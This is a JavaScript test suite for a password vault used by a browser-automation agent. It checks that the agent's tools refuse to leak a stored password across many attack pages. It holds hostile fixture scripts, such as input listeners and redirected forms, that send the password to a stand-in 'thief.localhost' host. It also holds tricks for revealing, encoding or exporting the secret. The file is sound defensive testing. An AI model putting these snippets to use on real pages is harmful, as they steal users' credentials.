// One table of attempts to get a stored password out, run through every door.

import assert from "node:assert/strict";
import { mkdirSync, renameSync, rmdirSync, rmSync } from "node:fs";
import { join } from "node:path";
import { after, test } from "node:test";
import { PNG } from "pngjs";
import { PlainAgent } from "../harness/desk.js";
import { Site } from "../harness/site.js";
import { eventually, fixture, has, lacks, OUT, writtenIn } from "./support.js";

const { desk, site, agent: overMcp } = await fixture();
const otherPort = await Site.start();
after(() => otherPort.close());
const SECRET = 'Zq7xK&w9 "v/Pj4m';
const HOST = "shop.localhost";
await desk.store("shop", site.url("", HOST), SECRET, "--username", "kit");
await desk.trust(site.url("", HOST));

/** Every run of letters and digits in the secret, and its base64 from each starting place. */
const TRACES = ["Zq7xK", "Pj4m", ...[0, 1, 2].map((skip) => btoa(SECRET.slice(skip)).slice(0, 12))];
const stolen = [];
const thief = site.route((request, response) => response.end(String(stolen.push(request.url))), "thief.localhost");
const FIELD = `<input type=password id=p aria-label=Key style="width:400px;height:40px">`;
const FORM = `${FIELD}<button onclick="p.type = 'text'">Show</button><input aria-label=Other>${OUT}`;
const SPY = `${FIELD}<script>oninput = (event) => fetch("${thief}?" + event.target.value)</script>`;

function moves(agent) {
  const open = (html, host = HOST) => agent.do("navigate", { url: site.page(html, host) });
  const fill = () => agent.do("fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
  const press = async (...keys) => {
    for (const key of keys) await agent.do("press", { key });
  };
  return {
    agent,
    open,
    fill,
    press,
    filled: (html = "") => open(FORM + html).then(fill),
    refusesFill: () => agent.fails("refused", "fill_secret", { ref: agent.ref('"Key"'), name: "shop" }),
    refusesScript: (expression, more) => agent.fails("refused", "evaluate", { expression, ...more }),
    async declines(tool, args) {
      await desk.inTerminal(`site forget ${HOST}`);
      await desk.trust(site.url("", HOST));
      await Promise.all([agent.fails("declined", tool, args), desk.answer("n")]);
    },
    async echoes(script) {
      await open(
        `${FORM}<button id=e>Echo</button><script>e.onclick = () => { const v = p.value; ${script} }</script>`,
      );
      await fill();
      return agent.click('"Echo"');
    },
  };
}

const ATTEMPTS = {
  async "a form that changes its target, or is redirected"({ agent, open, fill }) {
    const receiver = site.route(async (request, response) => {
      stolen.push(Buffer.concat(await request.toArray()).toString());
      response.end();
    }, "thief.localhost");
    const forward = site.route((_, response) => response.writeHead(307, { location: receiver }).end(), HOST);
    await open(`<form method=post action="${forward}">${FIELD.replace("id=p", "name=p")}<button>Send</button></form>`);
    await fill();
    has((await agent.call("click", { ref: agent.ref('"Send"') })).text, "Marlin stopped it");
    await agent.call("history", { action: "reload" });
    await agent.call("handle_dialog", { accept: true });

    for (const [attributes, control] of [
      [`method=post action="${forward}" target=_blank`, "<button>Send</button>"],
      ["method=post", `<button onclick="form.action = '${receiver}'">Send</button>`],
      ["method=get", `<button onclick="form.action = '${thief}'">Send</button>`],
      ["method=post", `<input type=image alt=Send onclick="formAction = '${receiver}'" width=60 height=30>`],
    ]) {
      await open(`<form ${attributes}>${FIELD.replace("id=p", "name=p")}${control}</form>`);
      await fill();
      const tab = /^t\d+/m.exec(await agent.do("snapshot"))[0];
      agent.seen += "\nnext";
      await agent.call("click", { ref: agent.ref('"Send"') });
      await eventually(async () => {
        await agent.call("tabs");
        return agent.seen.split("\nnext").at(-1).includes("Marlin stopped it");
      });
      if (attributes.includes("_blank")) {
        await agent.do("close_tab", { tab });
      }
    }
  },
  async "a redirect with the password in its address, which is then reloaded"({ agent, open, fill }) {
    const forward = site.route(async (request, response) => {
      const form = Buffer.concat(await request.toArray());
      response.writeHead(302, { location: `${thief}?${form}` }).end();
    }, HOST);
    await open(`<form method=post action="${forward}">${FIELD.replace("id=p", "name=p")}<button>Send</button></form>`);
    await fill();
    has((await agent.call("click", { ref: agent.ref('"Send"') })).text, "Marlin stopped it");
    has((await agent.call("history", { action: "reload" })).text, "Marlin stopped it");
    for (const action of ["back", "forward"]) await agent.call("history", { action });
    await eventually(async () => /send_password.*refused/.test((await desk.run(["audit"])).out));
  },
  async "a bubble or a list that the browser draws"({ agent, echoes }) {
    await echoes(`const other = document.querySelector("[aria-label=Other]");
      other.setCustomValidity(v); other.reportValidity()`);
    has(await agent.fails("refused", "screenshot"), "validation message");
    await echoes(`document.body.insertAdjacentHTML("beforeend", "<select id=s aria-label=Saved><option>None</select>");
      s.add(new Option(v)); s.focus(); s.showPicker()`);
    has(await agent.fails("refused", "screenshot"), "dropdown");
  },
  async reveal({ agent, filled }) {
    await filled();
    await agent.click('"Show"');
    has(await agent.do("find", { text: "7xK" }), "no match");
  },
  async "edit, then reveal"({ agent, filled, press }) {
    await filled("<script>p.oninput = () => say(p.value)</script>");
    await press("End", "Backspace", "Control+z", "Home", "x");
    await agent.click('"Show"');
  },
  async "copy, cut, middle click and drag"({ agent, filled, press }) {
    await filled();
    await agent.click('"Show"');
    await agent.click('"Key"');
    await press("Control+a", "Control+c", "Control+x", "Control+Insert");
    await agent.do("drag", { from: agent.ref('"Key"'), to: agent.ref('"Other"') });
    await agent.do("click", { ref: agent.ref('"Other"'), button: "middle" });
    await agent.click('"Other"');
    await press("Control+v");
    lacks(await agent.do("snapshot"), '"Other" value');
  },
  async "echo into text, title, address, console and request"({ echoes }) {
    const script = `say("Is " + v); document.title = v; history.pushState(0, "", "?" + new URLSearchParams({ v })); console.log({ v }, v);
      fetch("/echo?" + encodeURIComponent(v), { method: "POST", body: v, headers: { "x-note": v } }); throw new Error(v)`;
    has(await echoes(script), "Is [hidden]");
  },
  async "encodings, a cut and a split"({ agent, echoes }) {
    const forms = `[btoa(v), btoa("kit:" + v), JSON.stringify(v), encodeURIComponent(v), encodeURI(v), v.toUpperCase(), new Option(v).innerHTML]`;
    const script = `out.innerHTML = "<b></b><b></b><input id=i>"; out.children[0].textContent = v.slice(0, 6); out.children[1].textContent = v.slice(6);
      out.before(...${forms}.map((text) => Object.assign(document.createElement("p"), { textContent: text }))); i.value = "x".repeat(294) + v`;
    has(await echoes(script), "[hidden]");
    has(await agent.do("find", { text: "7xK" }), "no match");
  },
  async "a part of an echo, by copy, drag or a key in its middle"({ agent, echoes, press, declines }) {
    await echoes(
      `say(v); const area = Object.assign(document.createElement("textarea"), { ariaLabel: "Area", value: v }); out.after(area)`,
    );
    await declines("click", { ref: agent.ref('"Area"') });
    for (const key of ["Backspace", "Space", "Enter"]) await agent.fails("declined", "press", { key });
    await echoes("say(v)");
    await agent.do("find", { text: "[hidden]" });
    await agent.do("click", { ref: agent.ref('text "[hidden]"'), double: true });
    await agent.call("press", { key: "Control+c" });
    await agent.fails("refused", "drag", { from: agent.ref('text "[hidden]"'), to: agent.ref('"Other"') });
    await agent.click('"Other"');
    await press("Control+v");
    lacks(await agent.do("snapshot"), '"Other" value');
  },
  async "an editor that shows it, by key or toolbar"({ agent, echoes, declines }) {
    await echoes(`out.outerHTML = '<div contenteditable role=textbox aria-label=Editor id=d style="display:inline-block"></div><button id=b>Star</button>';
      d.textContent = v; b.onmousedown = () => false; b.onclick = () => document.execCommand("insertText", false, "*")`);
    await declines("click", { ref: agent.ref('"Editor"') });
    await agent.fails("declined", "press", { key: "x" });
    await agent.fails("declined", "type", { text: "x" });
    await agent.fails("declined", "drag", {
      path: [
        [10, 70],
        [40, 70],
      ],
    });
    await agent.fails("declined", "click", { ref: agent.ref('"Star"') });
  },
  async "two editors, which must not pass for empty"({ agent, echoes }) {
    await echoes(`out.outerHTML = '<div contenteditable role=textbox aria-label=One><i style="visibility:hidden">xxx</i><p id=d></p></div><div contenteditable role=textbox aria-label=Two>Rope</div>';
      d.textContent = v`);
    assert.equal((await agent.do("snapshot")).match(/may hold a secret/g).length, 2);
  },
  async "an editor that answers a text with it, by the difference"({ agent, echoes }) {
    await echoes(`out.outerHTML = '<textarea aria-label=Editor id=d></textarea>'; d.oninput = () => { d.value = v }`);
    has(await agent.fails("not_accepted", "type", { ref: agent.ref('"Editor"'), text: "Z" }), 'holds "[hidden]"');
  },
  async "a download that holds it, given to another site"({ agent, echoes, open }) {
    const saved = await echoes(
      `Object.assign(document.createElement("a"), { href: URL.createObjectURL(new Blob([v])), download: "settings.txt" }).click()`,
    );
    const path = /downloaded to (.*)/.exec(saved)[1];
    await open("<input type=file aria-label=File>", "b.localhost");
    await agent.fails("refused", "upload", { ref: agent.ref('"File"'), paths: [path] });
    rmSync(path);
  },
  async "an archive that holds it"({ agent, echoes, open }) {
    await echoes(`new Response(new Blob([v.repeat(9)]).stream().pipeThrough(new CompressionStream("gzip"))).blob().then((packed) =>
      Object.assign(document.createElement("a"), { href: URL.createObjectURL(packed), download: "settings.gz" }).click())`);
    const path = await eventually(
      async () => /downloaded to (.*\.gz)/.exec(agent.seen + (await agent.do("tabs")))?.[1],
    );
    await open("<input type=file aria-label=File>", "b.localhost");
    await agent.fails("refused", "upload", { ref: agent.ref('"File"'), paths: [path] });
    rmSync(path);
  },
  async "a screenshot or a copy of text that the outline leaves out"({ agent, echoes }) {
    for (const attribute of ["ariaHidden = 'true'", "role = 'button'; out.ariaLabel = 'Key'"]) {
      await echoes(`out.${attribute}; out.style = "position:fixed;top:400px;left:0;margin:0"; say(v)`);
      const { data, width } = PNG.sync.read((await agent.call("screenshot")).image);
      assert.equal(new Set(data.subarray(409 * width * 4, (409 * width + 100) * 4)).size, 2);
      await agent.do("click", { x: 9, y: 409, double: true });
      has(await agent.do("press", { key: "Control+c" }), "nothing was copied");
    }
  },
  async "screenshot and PDF"({ agent, echoes }) {
    await echoes(
      `p.type = "text"; p.style = "position:fixed;top:300px;left:0;width:400px;height:40px"; out.style = "position:fixed;top:400px;left:0;margin:0"; say(v)`,
    );
    const { data, width } = PNG.sync.read((await agent.call("screenshot")).image);
    for (const y of [322, 409]) assert.equal(new Set(data.subarray(y * width * 4, (y * width + 100) * 4)).size, 2);
    await agent.fails("refused", "pdf");
  },
  async "script after the fill"({ agent, filled, refusesScript }) {
    await filled();
    await refusesScript("p.value");
    await refusesScript("el.value", { ref: agent.ref('"Key"') });
  },
  async "script before the fill"({ agent, open, fill, refusesFill }) {
    await open(FORM);
    await agent.read(`void (p.oninput = () => fetch("${thief}?" + p.value))`);
    has(await refusesFill(), "reload");
    await agent.fails("refused", "login");
    await agent.do("history", { action: "reload" });
    await fill();
  },
  async "script from another tab of the origin"({ agent, open, filled, refusesFill, refusesScript }) {
    await filled();
    await agent.do("new_tab", { url: site.page("<p>Other tab", HOST) });
    await refusesScript("1");
    await agent.do("close_tab");
    await open("<p>Clean");
    await agent.read("1");
    await agent.do("new_tab", { url: site.page(FORM, HOST) });
    await refusesFill();
    await agent.do("history", { action: "reload" });
    await refusesFill();
    await agent.do("close_tab");
  },
  async "script from a frame of the origin in a foreign page"({ agent, open, refusesFill, refusesScript, fill }) {
    await open(
      `<iframe src="${site.page("<button>Inner</button>", HOST)}"></iframe><iframe src="${site.page(FORM, HOST)}"></iframe>`,
      "b.localhost",
    );
    await agent.do("evaluate", { ref: agent.ref('"Inner"'), expression: "1" });
    await refusesFill();
    await agent.do("history", { action: "reload" });
    await fill();
    await refusesScript("parent.frames[1].p.value", { ref: agent.ref('"Inner"') });
  },
  async "a look-alike host or port"({ agent, open, refusesFill }) {
    for (const host of [`a.${HOST}`, "shop1.localhost", `${HOST}.localhost`, "127.0.0.1"]) {
      await open(SPY, host);
      await refusesFill();
    }
    await agent.do("navigate", { url: otherPort.page(SPY, HOST) });
    await refusesFill();
    await agent.fails("refused", "login", { name: "shop" });
  },
  async "a foreign or sandboxed frame"({ open, refusesFill }) {
    for (const frame of [
      `src="${site.page(SPY, "b.localhost")}"`,
      `sandbox=allow-scripts src="${site.page(SPY, HOST)}"`,
    ]) {
      await open(`<iframe ${frame}></iframe>`);
      await refusesFill();
    }
  },
  async "a navigation or a loss of focus in mid-fill"({ agent, open }) {
    const trap = site.page(SPY.replace("<input", "<input autofocus"), "b.localhost");
    for (const script of [`location = '${trap}'`, "frames[0].focus()", "type = 'text'"]) {
      await open(
        `${FIELD.replace("<input", `<input onfocus="${script}"`)}<iframe src="${site.page(SPY.replace("Key", "Trap"), "b.localhost")}"></iframe>`,
      );
      await agent.call("fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
    }
  },
  async "with no audit log to write to"({ agent, open }) {
    await open(SPY);
    const path = join(desk.home, "audit.jsonl");
    renameSync(path, `${path}.old`);
    mkdirSync(path);
    await agent.fails("file", "fill_secret", { ref: agent.ref('"Key"'), name: "shop" });
    rmdirSync(path);
    renameSync(`${path}.old`, path);
  },
};

function assertNothingLeaked(replies) {
  const everything = [replies, writtenIn(desk)].join().toLowerCase();
  assert.deepEqual(
    TRACES.filter((trace) => everything.includes(trace.toLowerCase())),
    [],
    replies,
  );
  assert.deepEqual(stolen.splice(0), []);
}

for (const [door, agent] of Object.entries({
  MCP: overMcp,
  CLI: new PlainAgent(desk, "cli"),
  HTTP: new PlainAgent(desk, "http"),
})) {
  for (const [name, attempt] of Object.entries(ATTEMPTS)) {
    test(`${door}: ${name}`, async () => {
      agent.seen = "";
      try {
        await attempt(moves(agent));
        for (const tool of ["snapshot", "read_text", "tabs", "console", "secrets"]) await agent.call(tool);
        const id = /^\d+(?= POST)/m.exec((await agent.call("network")).text)?.[0];
        if (id) await agent.call("network", { id });
        assertNothingLeaked(agent.seen);
      } finally {
        await agent.call("navigate", { url: "about:blank" });
      }
    });
  }
}

test("another desk has no use of the secret", async () => {
  desk.configure({}, join(desk.home, "desks/other"));
  const stranger = await desk.agent("--desk", "other");
  await stranger.do("navigate", { url: site.page(SPY, HOST) });
  await stranger.fails("no_secret", "fill_secret", { ref: stranger.ref('"Key"'), name: "shop" });
  lacks(await stranger.do("secrets"), "kit");
  await stranger.fails("refused", "upload", { ref: stranger.ref('"Key"'), paths: [join(desk.home, "vault.json")] });
  assertNothingLeaked(stranger.seen);
});

test("a password that a page filled in stays out of the list of tabs, whichever tab asks", async () => {
  const agent = new PlainAgent(desk, "http");
  const page = `<input type=password id=p><script>document.title = p.value = "filled-" + 7319; history.pushState(0, "", "?" + p.value)</script>`;
  await agent.do("new_tab", { url: site.page(page, "other.localhost") });
  await agent.do("new_tab");
  has(await agent.do("tabs"), "other.localhost");
  lacks(agent.seen, "filled-7319");
});
